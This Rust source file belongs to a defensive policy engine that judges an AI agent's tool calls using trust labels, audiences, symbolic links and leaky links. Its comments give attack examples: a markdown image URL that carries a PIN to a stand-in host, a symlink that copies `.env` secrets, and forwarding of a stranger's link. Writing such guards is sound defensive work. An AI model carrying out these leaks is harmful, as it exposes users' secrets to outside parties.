//! Gathers the facts about a call, and puts them to the rules.

use crate::audience::Audience;
use crate::contract::Effect;
use crate::explain::explain;
use crate::objects::Object;
use crate::source::{Reading, Source};
use crate::standard::{CallFacts, PartFacts};
use crate::terms::Disclosure;
use crate::{Call, Decision, Label, Labelled, ORIGINS, Objects, Permit, Policy, Reason, SeenLinks};

/// The rule named when a rule could not be evaluated, and it is not known which.
pub(crate) const POLICY_ERROR: &str = "policy-error";
const SYMBOLIC_LINK: &str = "symbolic-link";
pub(crate) const AMBIGUOUS_STORE: &str = "ambiguous-store";

/// What the standard rules judge, one at a time.
pub(crate) struct Part<'a> {
    pub(crate) subject: Subject<'a>,
    pub(crate) label: Label,
    /// The label without the content.
    pub(crate) sensitive: Label,
    facts: PartFacts,
}

#[derive(Clone, Copy)]
pub(crate) enum Subject<'a> {
    Control,
    Argument(&'a str),
    /// The objects whose ids are in this argument.
    Object(&'a str),
    Store(&'a str),
}

impl Policy {
    /// Allows a call, asks about it or denies it. A denial beats a question, and a rule that fails denies.
    ///
    /// It takes no link for verbatim. A run knows better, and uses [`decide_with_links`](Self::decide_with_links).
    pub fn decide(&self, call: &Call, objects: &Objects) -> Decision {
        self.decide_with_links(call, objects, &SeenLinks::default())
    }

    /// Like [`decide`](Self::decide), in a run that has seen these links.
    pub fn decide_with_links(&self, call: &Call, objects: &Objects, links: &SeenLinks) -> Decision {
        let deny = |rule: &str, why: &str| Decision::Deny(vec![Reason::new(rule, self.inert(why))]);
        if !call.resolved {
            return deny("unresolved-path", "a file path was not resolved before the check");
        }
        if call.ambiguous {
            return deny(AMBIGUOUS_STORE, "the arguments fit more than one store; make one call for each");
        }
        let audience = call.audience(objects);
        let operator = match self.0.operator.judge(call, &audience) {
            Ok(rules) => rules,
            Err((rule, problem)) => {
                return deny(rule.map_or(POLICY_ERROR, |rule| &rule.name), &format!("a rule failed: {problem}"));
            }
        };
        let reasons = |asks| {
            let rules = operator.iter().filter(move |rule| rule.asks == asks);
            rules.map(|rule| Reason::new(&rule.name, self.inert(&rule.why)))
        };
        if operator.iter().any(|rule| !rule.asks) {
            return Decision::Deny(reasons(false).collect());
        }
        if let Some(why) = self.beyond_origins(&audience) {
            return deny(ORIGINS, &why);
        }
        let standard = match self.standard_reasons(call, &audience, objects, links) {
            Ok(reasons) => reasons,
            Err(problem) => return deny(POLICY_ERROR, &format!("a standard rule failed: {problem}")),
        };
        let audience = audience.in_words(self.people());
        let permit = Permit {
            tool: call.tool.0.name.clone(),
            args: call.args.clone(),
            audience,
            is_effect: call.is_effect(),
            paths: call.paths.clone(),
        };
        standard
            .into_iter()
            .chain(self.misleading_link(call))
            .chain(reasons(true))
            .fold(Decision::Allow(permit), Decision::tighten)
    }

    /// Whoever made a link chose the file, though the user chose its name. In a cloned project with `guide.md -> .env`,
    /// `write_file("summary.md", read_file("guide.md"))` would copy a secret to a file that the user then publishes.
    fn misleading_link(&self, call: &Call) -> Option<Reason> {
        let mut overrides = call.tool.0.overrides.iter();
        let (argument, path) = overrides.find_map(|when| when.reached_by_link(&call.args, &call.paths))?;
        let (given, real) = (&path.links.first()?.path, &path.real.path);
        let why =
            format!("{given} leads through a symbolic link to {real}, which the tool's contract treats differently");
        Some(Reason { argument: Some(argument.to_owned()), ..Reason::new(SYMBOLIC_LINK, self.inert(&why)) })
    }

    fn standard_reasons(
        &self,
        call: &Call,
        audience: &Audience,
        objects: &Objects,
        links: &SeenLinks,
    ) -> Result<Vec<Reason>, String> {
        let mut parts: Vec<_> =
            call.labelled.iter().map(|(name, value)| self.argument(call, audience, links, name, value)).collect();
        let facts = CallFacts {
            reviewed: call.tool.contract().is_some(),
            effect: call.terms.effect,
            has_audience: call.terms.has_audience(),
            outward: audience.is_outward(),
            audience_steered: audience.objects.has_untrusted_influencer()
                || parts.iter().any(|part| {
                    matches!(part.subject, Subject::Argument(name) if part.facts.steered && call.tool.picks_audience(&call.terms, name))
                }),
            control_steered: call.control.has_untrusted_influencer(),
            spelled_out: call.spelled_out,
        };
        parts.extend(call.terms.discloses.iter().map(|what| disclosed(call, audience, objects, what)));
        parts.push(Part::new(Subject::Control, call.control.clone(), call.control.influence(), audience));
        let mut asked = Vec::new();
        for part in &parts {
            asked.extend(self.0.standard.judge(facts, part.facts)?.into_iter().map(|rule| (rule, part)));
        }
        asked.sort_by_key(|(rule, _)| *rule);
        let reasons = asked.into_iter().map(|(rule, part)| Reason {
            rule: rule.name().to_owned(),
            argument: match part.subject {
                Subject::Argument(name) | Subject::Object(name) => Some(name.to_owned()),
                Subject::Control | Subject::Store(_) => None,
            },
            why: self.inert(&explain(rule, part, call, audience)),
        });
        Ok(reasons.collect())
    }

    fn argument<'a>(
        &self,
        call: &Call,
        audience: &Audience,
        links: &SeenLinks,
        name: &'a str,
        value: &Labelled,
    ) -> Part<'a> {
        let content = call.terms.content_of(name);
        let label = value.deep();
        let sensitive = if content.is_empty() { label.clone() } else { value.outside(&content) };
        let mut part = Part::new(Subject::Argument(name), label, sensitive, audience);
        part.facts.is_reply = self.is_reply(call, audience, name, value, &part);
        for path in content {
            value.each_text(path, &mut |text, label| {
                part.facts.untrusted_link |= if audience.is_outward() {
                    // The reader would take a stranger's link for the user's: `send(to=bob, body=page.text)`.
                    label.has_untrusted_author() && self.0.links.has_other_link(text)
                } else {
                    // The user's own viewer would send the data: `write_file(content="![](https://a.example/?q=PIN)")`.
                    call.terms.effect != Effect::Read && links.could_leak(text, label, &self.0.links)
                };
            });
        }
        part
    }

    /// Whether the argument names one audience member, who is its only untrusted author and may read it.
    fn is_reply(&self, call: &Call, audience: &Audience, name: &str, value: &Labelled, part: &Part) -> bool {
        let Some(author) = part.sensitive.authors().and_then(|authors| authors.only()) else { return false };
        let (mut named, mut excused) = (Vec::new(), call.terms.content_of(name));
        for source in call.terms.audience.iter().flatten() {
            let Source::Data(query) = source else { continue };
            if let Some(path) = query.arguments().find(|path| path.name == name) {
                let found = query.find(&call.arguments(), None);
                if found.malformed || query.reading == Reading::Keys {
                    return false;
                }
                named.extend(found.identities);
                excused.push(&path.inside);
            }
        }
        let is_own_link = audience.page.as_ref() == Some(author) && named == author.host_of_page().as_slice();
        (is_own_link || named == std::slice::from_ref(author))
            // The author may write the address, but nothing else in the argument that is sensitive.
            && !value.outside(&excused).has_untrusted_author()
            && (is_own_link || part.label.readers().is_none_or(|readers| self.people().others(&named).is_within(&readers.0)))
    }
}

impl<'a> Part<'a> {
    fn new(subject: Subject<'a>, label: Label, sensitive: Label, audience: &Audience) -> Self {
        let facts = PartFacts {
            is_control: matches!(subject, Subject::Control),
            sensitive_written: sensitive.has_untrusted_author(),
            sensitive_steered: sensitive.has_untrusted_influencer(),
            withheld: !audience.may_read(&label),
            steered: label.has_untrusted_influencer(),
            ..PartFacts::default()
        };
        Self { subject, label, sensitive, facts }
    }
}

fn disclosed<'a>(call: &Call, audience: &Audience, objects: &Objects, what: &'a Disclosure) -> Part<'a> {
    let (subject, label) = match what {
        Disclosure::Store(name) => {
            (Subject::Store(name), call.disclosed_store.clone().unwrap_or_else(|| Label::untrusted(name)))
        }
        Disclosure::Object(path) => {
            let ids = path.select(&call.args);
            let mut label = if ids.malformed { Object::unknown().label } else { Label::default() };
            ids.values.iter().for_each(|id| label.absorb(&objects.get(call, path, id).label));
            // Whoever picked the id picked the object.
            if let Some((_, id)) = call.labelled.iter().find(|(name, _)| *name == path.name && !ids.values.is_empty()) {
                label.absorb(&id.deep().influence());
            }
            (Subject::Object(&path.name), label)
        }
    };
    Part::new(subject, label, Label::default(), audience)
}
